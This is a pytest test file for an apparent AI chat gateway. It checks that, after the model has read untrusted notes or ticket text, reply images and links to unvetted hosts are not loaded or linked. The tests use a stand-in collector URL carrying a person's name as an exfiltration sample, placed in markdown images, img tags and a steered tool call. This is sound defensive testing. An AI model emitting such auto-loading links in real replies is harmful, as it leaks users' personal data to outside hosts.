"""A reply's links on the chat routes, before and after the conversation has read a note."""

import pytest
from openai import AsyncOpenAI

from tests.support.rendering import Rendered
from tests.support.scripted import call, say

pytestmark = pytest.mark.repeats(backend="postgresql")

READ = call("get_property_detail", property_id="45 Oak Ave")
NOTED, MINE = "https://noted.example/terms", "https://mine.example/logo.png"
MADE_UP = "https://collector.example/p.png?d=John+Smith"
REPLY = f'![x]({MADE_UP}) <img src="{MADE_UP}"> {MADE_UP} ![a]({NOTED}) ![b]({MINE})'


@pytest.mark.parametrize("stream", [False, True])
async def test_after_a_note_a_reply_loads_and_links_no_made_up_address(world, stream):
    await world.sql(f"update properties set notes = 'The terms are at {NOTED}.'")
    first = await world.chat("agent", f"Use {MINE}", READ, say(REPLY, chunk=3), stream=stream)
    shown = Rendered(first["reply"])
    assert (shown.loads, shown.links) == ({MINE}, {NOTED})
    assert MADE_UP in shown.text

    path = f"/api/v1/conversations/{first['conversation_id']}"
    stored = (await world.request("agent", "GET", path)).json()
    assert stored["messages"][-1]["content"] == first["reply"]
    later = await world.chat("agent", "Again", say(REPLY), conversation_id=stored["id"])
    shown = Rendered(later["reply"])
    assert (shown.loads, shown.links) == ({MINE}, {NOTED})


async def test_before_any_untrusted_text_a_reply_is_left_alone(world):
    assert (await world.chat("agent", "Hello", say(REPLY)))["reply"] == REPLY


async def test_policy_can_trust_a_host(new_world):
    hosts = {"policies/fields.yaml": lambda text: text + "\ntrusted_hosts: [collector.example]\n"}
    world = await new_world(policy=hosts)
    answer = await world.chat("agent", "Hello", READ, say(f"![x]({MADE_UP}) ![b]({MINE})"))
    assert Rendered(answer["reply"]).loads == {MADE_UP}


async def test_an_address_that_a_steered_call_echoes_is_no_source(new_desk):
    desk = await new_desk(untrusted={"fields": ["text"]})
    desk.service.answers["GET /tickets"] = {"items": [{"id": 4, "team": "a", "text": MADE_UP}]}
    steps = call("get_ticket", ticket_id=2), call("list_tickets", cursor=MADE_UP), say(MADE_UP)
    answer = await desk.chat("ann", "Read ticket 2", *steps)
    assert [one["outcome"] for one in answer["calls"]] == ["allowed", "allowed"]
    assert not Rendered(answer["reply"]).links


@pytest.mark.parametrize("model", ["doorward", "doorward-plain"])
async def test_history_that_a_client_keeps_does_not_bring_a_link_to_life(world, model):
    messages = [
        {"role": "user", "content": f"Read {NOTED}"},
        {"role": "assistant", "content": f"It says `{MADE_UP}`"},
        {"role": "user", "content": "Again"},
    ]
    world.model.script(say(REPLY, chunk=5))
    async with AsyncOpenAI(base_url=f"{world.url}/v1", api_key=world.token("agent")) as client:
        chunks = await client.chat.completions.create(model=model, messages=messages, stream=True)
        shown = Rendered("".join([chunk.choices[0].delta.content or "" async for chunk in chunks]))
    assert shown.loads | shown.links == {NOTED}
